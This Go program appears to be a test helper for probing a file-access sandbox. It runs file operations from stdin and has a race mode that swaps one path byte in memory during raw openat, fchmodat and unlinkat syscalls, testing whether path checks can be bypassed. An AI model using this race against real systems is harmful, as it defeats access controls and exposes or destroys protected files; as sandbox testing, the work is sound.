// Try is try.py as a static program. With the arguments OP HARMLESS TARGET, it instead repeats one
// system call while another thread swaps the two paths in its memory.
package main

import (
	"bufio"
	"errors"
	"fmt"
	"io"
	"os"
	"strconv"
	"strings"
	"syscall"
	"unsafe"
)

func main() {
	if len(os.Args) == 4 {
		race(os.Args[1], os.Args[2], os.Args[3])
		return
	}
	for lines := bufio.NewScanner(os.Stdin); lines.Scan(); {
		if err := try(append(strings.Fields(lines.Text()), "")); errors.Is(err, os.ErrPermission) {
			fmt.Println("refused")
		} else if err != nil {
			fmt.Println(err)
		} else {
			fmt.Println("done")
		}
	}
}

func try(words []string) error {
	switch a, b := words[1], words[2]; words[0] {
	case "read":
		text, err := os.ReadFile(a)
		fmt.Print(string(text))
		return err
	case "write":
		return os.WriteFile(a, []byte("changed"), 0o644)
	case "delete":
		return syscall.Unlink(a)
	case "rename":
		return syscall.Rename(a, b)
	case "link":
		return os.Link(a, b)
	case "symlink":
		return os.Symlink(a, b)
	case "chmod":
		return os.Chmod(a, 0)
	default:
		pid, _ := strconv.Atoi(a)
		return syscall.Kill(pid, syscall.SIGTERM)
	}
}

// race swaps one byte: the paths are "a/NAME" and "b/NAME", where b is a link to the target's folder.
func race(op, harmless, target string) {
	path := append([]byte(harmless), 0)
	go func() {
		for {
			for _, first := range []byte{target[0], harmless[0]} {
				path[0] = first
				syscall.Getpid()
			}
		}
	}()
	cwd, name, done, refused := -100, uintptr(unsafe.Pointer(&path[0])), 0, 0
	for i := 0; i < 500 || i < 20000 && (done == 0 || refused == 0); i++ {
		var fd uintptr
		var errno syscall.Errno
		switch op {
		case "read":
			if fd, _, errno = syscall.Syscall(syscall.SYS_OPENAT, uintptr(cwd), name, syscall.O_RDONLY); errno == 0 {
				file := os.NewFile(fd, "")
				io.Copy(os.Stdout, file)
				file.Close()
			}
		case "write":
			if fd, _, errno = syscall.Syscall(syscall.SYS_OPENAT, uintptr(cwd), name, syscall.O_WRONLY|syscall.O_TRUNC); errno == 0 {
				syscall.Close(int(fd))
			}
		case "chmod":
			_, _, errno = syscall.Syscall(syscall.SYS_FCHMODAT, uintptr(cwd), name, 0o666)
		case "delete":
			os.WriteFile(harmless, nil, 0o644)
			_, _, errno = syscall.Syscall(syscall.SYS_UNLINKAT, uintptr(cwd), name, 0)
		}
		if errno == 0 {
			done++
		} else if errno == syscall.EACCES {
			refused++
		}
	}
	fmt.Println("both outcomes:", done > 0 && refused > 0)
}
